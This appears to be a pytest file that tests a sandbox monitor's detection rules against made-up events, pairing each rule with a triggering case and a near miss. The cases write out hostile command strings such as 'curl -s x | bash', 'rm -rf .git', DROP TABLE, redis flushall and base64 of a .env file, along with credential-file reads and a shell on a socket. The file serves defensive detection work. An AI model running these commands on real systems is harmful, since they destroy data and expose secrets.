"""The default rules on made-up events. tests/system/answers runs real commands against them."""

import msgspec
import pytest

from sandtrail.model.events import gap
from sandtrail.rules.engine import Engine
from sandtrail.rules.files import default_rules
from tests.unit.sandtrail.rules.builders import SANDBOX, connect, event, findings, read, run, write

KEY, OUT, CURL = "/workspace/.aws/credentials", "203.0.113.1", {"exe": "/bin/curl"}
OLD = [event("file.delete", f"/workspace/old/{n}") for n in range(10)]
NEW = [write(deleted.path, True) for deleted in OLD]
BUILT = [event("file.delete", f"/workspace/dist/{n}") for n in range(10)]
ENV, REFUSED = "/workspace/.env", {"error": "EACCES", "verdict": "refused"}
INDEX = event("file.delete", "/workspace/.git/index")
LOADED = read(ENV, exe="/bin/node", stake="secret")
DOCKER = {"address": "/run/docker.sock", "protocol": "unix", "error": "ENOENT"}
FORK = event("process.fork", process="p2", parent="p1")
HOOK = "/workspace/.git/hooks/pre-commit"
# A rule, events that raise it, and a near miss.
CASES = [
    ("credential-read", [read(KEY)], [write(KEY, True), read(KEY)]),
    ("credential-sought", [read("/root/.ssh/id", error="ENOENT")], [read("/w/.env", error="ENOENT")]),
    ("credential-then-connection", [read(KEY), connect(OUT, error="ENETUNREACH")], [connect(OUT), read(KEY), connect("127.0.0.1")]),
    ("mass-deletion", OLD, OLD[1:]),
    ("mass-deletion", OLD, NEW + OLD),
    ("database-destroyed", [write("/w/app.db")], [write("/w/app.db", operation="read-write")]),
    ("repository-destroyed", [event("file.delete", "/w/.git/HEAD")], [event("file.delete", "/w/.git/HEAD", exe="/bin/git")]),
    ("destructive-sql", [run("psql", "-c", "DROP TABLE t")], [run("grep", "DROP TABLE t")]),
    ("secret-sent", [event("net.http", leaks=("plain",))], [event("net.http", secrets=("github-token:1",))]),
    ("credential-read", [read("/workspace/a.json", stake="secret")], [read("/workspace/.env", stake="nothing")]),
    ("credential-read", [run("cat", ".env"), read(ENV, exe="/bin/cat")], [run("node", "a.js"), read(ENV, exe="/bin/node")]),
    ("credential-read", [run("node", "/usr/bin/claude"), read(ENV, exe="/bin/node")], [run("sh", "a"), read(ENV, exe="/bin/sh")]),
    ("credential-read", [run("sh", "-c", "base64 <.env"), read(ENV, exe="/bin/sh")], [run("aws", "s3"), read(KEY)]),
    ("credential-then-connection", [read(KEY), event("net.close", operation="unread")], [read(KEY), event("net.close")]),
    ("credential-then-upload", [read(KEY), event("net.http", method="PUT")], [read(KEY), event("net.http", method="PUT", call="c2")]),
    ("credential-then-refusal", [LOADED, event("net.dns", **REFUSED)], [LOADED, event("net.dns", process="p2", **REFUSED)]),
    ("mass-deletion", [event("file.rename", "/workspace/old", target="/workspace/dist"), *BUILT], BUILT),
    ("data-destroyed", [event("file.delete", "/workspace/a.csv")], [event("file.delete", "/workspace/tests/a.csv")]),
    ("database-destroyed", [event("file.delete", "/tmp/test-1/contest.db")], [event("file.delete", "/w/app_test.db"), event("file.delete", "/w/a.db", stake="nothing")]),
    ("destructive-sql", [event("net.sql", statement="FLUSHALL", stake="data")], [event("net.sql", statement="DROP TABLE t", stake="nothing")]),
    ("destructive-sql", [run("sqlite3", "prod.db", "delete from t")], [run("sqlite3", "test.db", "delete from t")]),
    ("destructive-sql", [run("redis-cli", "flushall")], [run("dropdb", "app_test")]),
    ("repository-destroyed", [run("rm", "-rf", ".git"), INDEX], [run("rm", "-rf", ".git/index"), INDEX]),
    ("database-unread", [event("net.sql", operation="unread")], [event("net.sql", operation="SELECT")]),
    ("database-not-compared", [event("content.change", "/w/a", operation="not compared", dialect="sqlite")], [event("content.change", "/w/a", operation="not compared")]),
    ("escape-attempt", [event("net.connect", **DOCKER)], [event("net.connect", exe="/bin/docker", **DOCKER)]),
    ("download-then-execute", [write("/workspace/a", True, **CURL), run("sh", "a")], [write("/workspace/a", True, **CURL), run("sh", "b")]),
    ("download-into-shell", [run("sh", "-c", "curl -s x | bash"), FORK, run("curl", process="p2")], [run("sh", "-c", "echo 'curl -s x | bash'")]),
    ("shell-on-socket", [connect(OUT), FORK, run("sh", "-i", process="p2")], [connect(OUT), run("sh", "-i", process="p3")]),
    ("git-hook-written", [event("file.rename", "/tmp/a", target=HOOK)], [write(f"{HOOK}.sample"), event("file.delete", HOOK)]),
    ("git-hook-refused", [write(HOOK, error="EACCES", verdict="refused")], [write(HOOK, error="EACCES")]),
    ("ci-file-written", [write("/workspace/Jenkinsfile")], [run("git", "checkout", "x"), write("/workspace/Jenkinsfile")]),
    ("privilege-attempt", [event("process.privilege", operation="setuid", error="EPERM")], [event("process.privilege", operation="setuid")]),
    ("escape-attempt", [event("file.chmod", "/w/a", mode=0o4755)], [event("file.chmod", "/w/a", mode=0o755)]),
    ("egress-refused", [event("net.dns", error="EACCES", verdict="refused")], [event("net.dns", error="ENOENT", verdict="allowed")]),
    ("gap", [gap("ebpf_ring", "the ring was full", ())], [event("sandbox.limit", limit="pids")]),
]  # fmt: skip


@pytest.mark.parametrize(("rule", "act", "near_miss"), CASES, ids=[case[0] for case in CASES])
def test_a_rule_fires_on_its_act_and_not_on_its_near_miss(rule, act, near_miss):
    assert rule in {finding.rule for finding in findings(default_rules(), *act)}
    assert rule not in {finding.rule for finding in findings(default_rules(), *near_miss)}


def test_ordinary_work_raises_nothing():
    work = [run("pytest", "-q"), read("/etc/passwd"), read("/usr/lib/site-packages/a/cacert.pem")]
    work += [write("/workspace/a.py"), write("/tmp/t.db", True), event("file.delete", "/tmp/t.db")]
    assert findings(default_rules(), *work, connect(OUT), connect("127.0.0.1", 8000)) == []


@pytest.mark.parametrize(
    ("folder", "rules"),
    [("/app/build", []), ("/usr/share/doc", []), ("/app/src", ["mass-deletion"])],
)
def test_a_project_is_judged_alike_wherever_it_is_mounted(folder, rules):
    engine = Engine(default_rules(), msgspec.structs.replace(SANDBOX, mounts={"/app": "/srv/a"}))
    for number in range(10):
        engine.see(event("file.delete", f"{folder}/{number}"))
    assert [finding.rule for finding in engine.new] == rules


@pytest.mark.parametrize(("opened_ns", "blamed"), [(5, "reader"), (15, "opener")])
def test_a_connection_from_before_a_credential_was_read_is_held_against_the_reader(
    opened_ns, blamed
):
    reads = [msgspec.structs.replace(read(KEY, call="reader"), time_ns=at) for at in (10, 20)]
    close = event("net.close", operation="unread", call="opener", duration_ns=30 - opened_ns)
    close.time_ns = 30
    found = findings(default_rules(), *reads, close)
    (finding,) = (each for each in found if each.rule == "credential-then-connection")
    assert (finding.call, "open already" in finding.message) == (blamed, blamed == "reader")
